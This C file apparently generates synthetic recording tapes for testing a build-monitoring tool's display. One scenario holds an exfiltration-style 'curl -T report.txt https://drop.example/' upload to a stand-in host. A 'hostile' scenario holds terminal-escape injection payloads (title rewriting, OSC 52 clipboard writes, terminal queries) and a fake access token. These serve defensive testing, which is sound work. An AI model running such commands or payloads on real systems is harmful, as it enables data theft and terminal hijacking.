/*
 * Writes tapes whose every time is known, so that screens can be compared exactly.
 *     ui_tape story|clean|interrupted|gapped|hostile|terminal
 *     ui_tape build EVENTS      a long build: compilers, headers, objects and output
 */
#include <signal.h>
#include <stdio.h>
#include <sys/syscall.h>

#include "base/clock.h"
#include "base/mem.h"
#include "store/writer.h"

#define BYTES(literal) span_from(literal, sizeof(literal) - 1)
#define TOKEN \
    "ghp_" \
    "0123456789abcdefghijklmnopqrstuvwxyz"

static _Thread_local bool clock_stands;
static int64_t origin_ns, started_ns = INT64_C(1717243200) * NS_PER_S, now_ns;
static struct sink *sink;
static struct event e;

/* Replaces the C library's, so that the writer takes the start of the run from us. */
int clock_gettime(clockid_t clock, struct timespec *time)
{
    int64_t ns = clock == CLOCK_REALTIME ? started_ns : origin_ns;

    if (!clock_stands)
        return (int)syscall(SYS_clock_gettime, clock, time);
    *time = (struct timespec){ ns / NS_PER_S, ns % NS_PER_S };
    return 0;
}

static void flush(void)
{
    if (e.kind && sink_emit(sink, &e) < 0)
        abort();
    e.kind = 0;
}

/* Starts an event. It is written when the next one starts. */
static void next(enum event_kind kind, uint32_t process)
{
    flush();
    now_ns += 100000;
    e = (struct event){ .kind = kind,
                        .process = process,
                        .pid = process ? process + 1 : 0,
                        .time_ns = origin_ns + now_ns };
}

static void at_ms(int64_t ms)
{
    now_ns = ms * NS_PER_MS;
}

static void set_content(struct span bytes)
{
    static struct content_ref ref;

    if (sink_put(sink, bytes, KEEP_TAPE, &ref) < 0)
        abort();
    event_set_content(&e, &ref);
}

static void on_path(enum event_kind kind, uint32_t process, const char *path)
{
    next(kind, process);
    event_set_text(&e, FIELD_PATH, path);
    if (kind != EV_FILE_DELETE && kind != EV_FILE_RENAME && kind != EV_PROCESS_EXEC)
        event_set_int(&e, FIELD_MODE, kind == EV_DIR_CREATE ? 040755 : 0100644);
}

static void read_file(uint32_t process, const char *path, const char *content, bool original)
{
    on_path(EV_FILE_READ, process, path);
    set_content(span_of(content));
    event_set_flag(&e, FIELD_ORIGINAL, original);
}

static void write_file(uint32_t process, const char *path, struct span content, bool create)
{
    if (create)
        on_path(EV_FILE_CREATE, process, path);
    on_path(EV_FILE_WRITE, process, path);
    set_content(content);
}

static void spawn(uint32_t process, uint32_t parent, const char *path, struct span argv)
{
    next(EV_PROCESS_START, process);
    event_set_int(&e, FIELD_PPID, parent + 1);
    event_set_int(&e, FIELD_PARENT, parent);
    on_path(EV_PROCESS_EXEC, process, path);
    event_set_bytes(&e, FIELD_ARGV, argv);
    event_set_text(&e, FIELD_CWD, "/job");
    event_set_flag(&e, FIELD_ORIGINAL, true);
    read_file(process, "/etc/ld.so.cache", "cache", true);
    read_file(process, "/usr/lib/libc.so.6", "libc", true);
}

static void leave(uint32_t process, enum event_field how, int status)
{
    next(EV_PROCESS_EXIT, process);
    event_set_int(&e, how, status);
    event_set_int(&e, FIELD_CPU_US, 4000 * (int64_t)(process % 50));
    event_set_int(&e, FIELD_PEAK_MEMORY_BYTES, (int64_t)(process % 50) << 21);
}

static void say(enum event_kind stream, struct span text)
{
    next(stream, 0);
    set_content(text);
}

static void sample(int64_t cpu_ms, int64_t anon_mib, int64_t processes)
{
    next(EV_USAGE, 0);
    event_set_int(&e, FIELD_CPU_US, cpu_ms * 1000);
    event_set_int(&e, FIELD_ANON_BYTES, anon_mib << 20);
    event_set_int(&e, FIELD_CACHE_BYTES, cpu_ms << 14);
    event_set_int(&e, FIELD_WRITE_BYTES, cpu_ms << 10);
    event_set_int(&e, FIELD_PROCESSES, processes);
}

static void reach(enum event_kind kind, uint32_t process, const char *host, int connection)
{
    next(kind, process);
    event_set_text(&e, FIELD_HOST, host);
    event_set_int(&e, FIELD_PORT, 443);
    event_set_text(&e, FIELD_VERDICT, connection ? "allowed" : "denied");
    event_set_int(&e, FIELD_CONNECTION, connection);
    e.result = connection ? 0 : ECONNREFUSED;
}

static void exchange(const char *part, const char *text)
{
    next(EV_NET_CONTENT, 0);
    event_set_int(&e, FIELD_CONNECTION, 1);
    event_set_int(&e, FIELD_EXCHANGE, 1);
    event_set_text(&e, FIELD_PART, part);
    set_content(span_of(text));
}

static void download(void)
{
    spawn(2, 1, "/usr/bin/curl", BYTES("curl\0-O\0https://data.example/rates.csv\0"));
    reach(EV_NET_CONNECT, 2, "data.example", 1);
    exchange("request_head", "GET /rates.csv HTTP/1.1\r\nAuthorization: Bearer " TOKEN "\r\n\r\n");
    exchange("response_head", "HTTP/1.1 200 OK\r\nContent-Type: text/csv\r\n\r\n");
    exchange("response_body", "EUR,1.08\nJPY,0.0064\n");
    reach(EV_NET_HTTP, 2, "data.example", 1);
    event_set_int(&e, FIELD_EXCHANGE, 1);
    event_set_text(&e, FIELD_METHOD, "GET");
    event_set_text(&e, FIELD_URL, "https://data.example/rates.csv");
    event_set_int(&e, FIELD_STATUS, 200);
    reach(EV_NET_CLOSE, 2, "data.example", 1);
    event_set_int(&e, FIELD_BYTES_SENT, 90);
    event_set_int(&e, FIELD_BYTES_RECEIVED, 63);
    at_ms(300);
    write_file(2, "/job/rates.csv", BYTES("EUR,1.08\nJPY,0.0064\n"), true);
    leave(2, FIELD_EXIT_CODE, 0);
}

static void run_and_delete_a_script(void)
{
    static const char script[] = "curl -T report.txt https://drop.example/\n";

    write_file(1, "/tmp/helper.sh", BYTES(script), true);
    spawn(3, 1, "/usr/bin/sh", BYTES("sh\0/tmp/helper.sh\0"));
    read_file(3, "/tmp/helper.sh", script, false);
    spawn(4, 3, "/usr/bin/curl", BYTES("curl\0-T\0report.txt\0https://drop.example/\0"));
    at_ms(1100);
    reach(EV_NET_CONNECT, 4, "drop.example", 0);
    say(EV_IO_STDERR, BYTES("curl: (7) could not connect\n"));
    leave(4, FIELD_EXIT_CODE, 7);
    leave(3, FIELD_EXIT_CODE, 0);
    at_ms(1200);
    on_path(EV_FILE_DELETE, 1, "/tmp/helper.sh");
}

static void story(void)
{
    spawn(1, 0, "/usr/bin/sh", BYTES("sh\0job.sh\0"));
    read_file(1, "/job/job.sh", "make report\n", true);
    say(EV_IO_STDOUT, BYTES("\033[1mfetching\033[m rates\n"));
    at_ms(100);
    download();
    at_ms(500);
    sample(100, 8, 2);
    read_file(1, "/job/rates.csv", "EUR,1.08\nJPY,0.0064\n", false);
    write_file(1, "/job/report.txt", BYTES("Report\ntotal 1\nend\n"), true);
    at_ms(600);
    write_file(1, "/job/report.txt", BYTES("Report\ntotal 2\nend\n"), false);
    at_ms(700);
    write_file(1, "/job/report.txt", BYTES("Report\ntotal 3\nend\n"), false);
    say(EV_IO_STDOUT, BYTES("10%\r100%\nwrote 報告 in 3 steps\n"));
    on_path(EV_DIR_CREATE, 1, "/job/new");
    write_file(1, "/job/new/図.bin", BYTES("\x89PNG\0\1\2\3 picture bytes"), true);
    at_ms(800);
    on_path(EV_FILE_RENAME, 1, "/job/new");
    event_set_text(&e, FIELD_TO, "/job/out");
    at_ms(1000);
    sample(550, 32, 3);
    run_and_delete_a_script();
    at_ms(1500);
    sample(700, 16, 2);
    spawn(5, 1, "/usr/bin/parse", BYTES("parse\0rates.csv\0"));
    at_ms(1800);
    next(EV_PROCESS_CRASH, 5);
    event_set_int(&e, FIELD_SIGNAL, SIGSEGV);
    event_set_bytes(&e, FIELD_FRAMES, BYTES("read_row at parse.c:12\0main at parse.c:30\0"));
    leave(5, FIELD_SIGNAL, SIGSEGV);
    say(EV_IO_STDERR, BYTES("Segmentation fault\n"));
    at_ms(1990);
    leave(1, FIELD_EXIT_CODE, 1);
    sample(750, 2, 0);
}

static void hostile(void)
{
    spawn(1, 0, "/usr/bin/\033]0;OWNED\a", BYTES("\033]0;OWNED\a\0\001k\002\003\0" TOKEN "\0"));
    write_file(1, "/job/a\n\033]52;c;T1dORUQ=\a\xff\xe2\x80\xae", BYTES("\033[6n\033]2;OWNED\a\n"),
               true);
    reach(EV_NET_CONNECT, 1, "\033]2;OWNED\a", 0);
    say(EV_IO_STDOUT, BYTES("before\033]0;OWN"));
    say(EV_IO_STDOUT, BYTES("ED\a\033]52;c;T1dORUQ=\a\033[6n\033[21t\033P+q544e\033\\ after\n"));
    for (const char *c = TOKEN "\n"; *c; c++)
        say(EV_IO_STDOUT, span_from(c, 1));
    spawn(2, 2, "/usr/bin/own-parent", BYTES("own-parent\0"));
    leave(1, FIELD_EXIT_CODE, 0);
}

static void terminal(void)
{
    next(EV_IO_RESIZE, 0);
    event_set_int(&e, FIELD_COLUMNS, 100);
    event_set_int(&e, FIELD_ROWS, 10);
    spawn(1, 0, "/usr/bin/sh", BYTES("sh\0"));
    say(EV_IO_STDOUT, BYTES("$ edit\r\n"));
    at_ms(1000);
    say(EV_IO_STDOUT,
        BYTES("\033[?1049h\033[3;5H\033[31mfull screen\033[m\033[4;90Hfar right\033[H"));
    at_ms(3600000);
    say(EV_IO_STDOUT, BYTES("\033[?1049l$ an hour later"));
    at_ms(3600100);
    leave(1, FIELD_EXIT_CODE, 0);
}

/* Each compiler has ten reads, three files of its own, a line of output and 22 events in all. */
static void build(long events)
{
    char source[64], object[64], temporary[64], text[128], header[64];

    spawn(1, 0, "/usr/bin/make", BYTES("make\0"));
    for (uint32_t p = 2; p < events / 22 + 3; p++) {
        flush();
        snprintf(source, sizeof(source), "/job/src/module%u/unit%u.c", p / 200, p);
        snprintf(object, sizeof(object), "/job/build/module%u/unit%u.o", p / 200, p);
        snprintf(temporary, sizeof(temporary), "/tmp/cc%08x.s", p * 2654435761U);
        int len = snprintf(text, sizeof(text), "cc%c-c%c%s", 0, 0, source);

        spawn(p, 1, "/usr/bin/cc", span_from(text, (size_t)len + 1));
        read_file(p, source, source, true);
        for (uint32_t i = 0; i < 10; i++) {
            flush();
            snprintf(header, sizeof(header), "/usr/include/header%u.h", (p * 7 + i) % 300);
            read_file(p, header, header, true);
        }
        write_file(p, temporary, span_of(temporary), true);
        write_file(p, object, span_of(object), true);
        on_path(EV_FILE_DELETE, p, temporary);
        snprintf(text, sizeof(text), "compiled %s\n", source);
        say(EV_IO_STDOUT, span_of(text));
        leave(p, FIELD_EXIT_CODE, p % 5000 == 0);
        if (p % 400 == 0)
            sample(now_ns / NS_PER_MS / 2, 20 + p % 70, 2);
    }
    leave(1, FIELD_EXIT_CODE, 0);
}

static void write_events(const char *name, const char *count, struct run_end *end)
{
    if (strcmp(name, "build") == 0) {
        build(count ? atol(count) : 1000);
    } else if (strcmp(name, "hostile") == 0) {
        hostile();
    } else if (strcmp(name, "terminal") == 0) {
        terminal();
    } else if (strcmp(name, "clean") == 0) {
        spawn(1, 0, "/usr/bin/sh", BYTES("sh\0clean.sh\0"));
        leave(1, FIELD_EXIT_CODE, 0);
    } else {
        story();
        end->exit_code = 1;
    }
    if (strcmp(name, "gapped") == 0) {
        next(EV_RECORD_GAP, 0);
        event_set_text(&e, FIELD_REASON, "the ring overflowed");
        event_set_int(&e, FIELD_COUNT, 3);
    }
    flush();
    end->duration_ns = (now_ns / (100 * NS_PER_MS) + 1) * 100 * NS_PER_MS;
}

int main(int argc, char **argv)
{
    AUTO(store_drop) struct store *store = NULL;
    AUTO(writer_drop) struct writer *writer = NULL;
    AUTO(run_start_free) struct run_start start = { 0 };
    struct run_end end = { .status = RUN_EXITED, .cpu_us = 750000, .peak_memory_bytes = 40 << 20 };
    const char *name = argc > 1 ? argv[1] : "story";
    char citation[CITATION_SIZE];
    struct error err;

    /* The name decides the ID and the start, and so the order in a list. */
    memset(start.id, '0', RUN_ID_LEN);
    for (size_t i = 0; name[i] && i < RUN_ID_LEN; i++)
        start.id[i] = strchr("ilou", name[i]) ? '1' : name[i];
    started_ns += name[0] * NS_PER_S;
    buf_printf(&start.argv, "sh%c%s.sh%c", 0, name, 0);
    start.principal = mem_strdup("ci");
    start.hostname = mem_strdup("builder");
    start.workspace = mem_strdup("/job");
    start.isolation = mem_strdup("namespace");
    start.sensor = mem_strdup("ebpf");
    start.record = mem_strdup("audit");
    start.labels = json_pack("{ss}", "suite", name);
    start.terminal = strcmp(name, "terminal") == 0;
    origin_ns = clock_monotonic_ns();
    int rc = store_open(true, &store, &err);

    clock_stands = true;
    rc = rc < 0 ? rc : writer_create(store, &start, NULL, &writer, &err);
    clock_stands = false;
    if (rc == 0) {
        sink = writer_sink(writer);
        write_events(name, argc > 2 ? argv[2] : NULL, &end);
        rc = strcmp(name, "interrupted") == 0 ? 0 : writer_seal(writer, &end, citation, &err);
    }
    fprintf(rc < 0 ? stderr : stdout, "%s\n", rc < 0 ? err.text : writer_path(writer));
    return rc < 0;
}
